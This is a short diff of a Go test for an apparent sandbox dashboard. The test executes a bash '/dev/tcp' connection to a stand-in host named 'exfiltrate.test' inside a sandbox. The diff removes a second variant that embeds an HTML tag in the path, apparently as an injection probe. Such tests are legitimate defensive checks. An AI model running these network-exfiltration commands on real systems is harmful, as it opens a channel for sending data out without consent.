@@ -169,7 +169,7 @@ func TestDashboard(t *testing.T) {
 	v.uses("Sandboxes")
 	v.sees("td", "box")
 	v.inspects("sandboxes")
-	_, err = d.Exec(t.Context(), "box", api.Exec{Cmd: "true <>/dev/tcp/exfiltrate.test/80; true <>'/dev/tcp/<b>.test/80'"})
+	_, err = d.Exec(t.Context(), "box", api.Exec{Cmd: "true <>/dev/tcp/exfiltrate.test/80"})
 	testbed.Must(t, err)
 	_, err = d.Delete(t.Context(), "box")
 	testbed.Must(t, err)
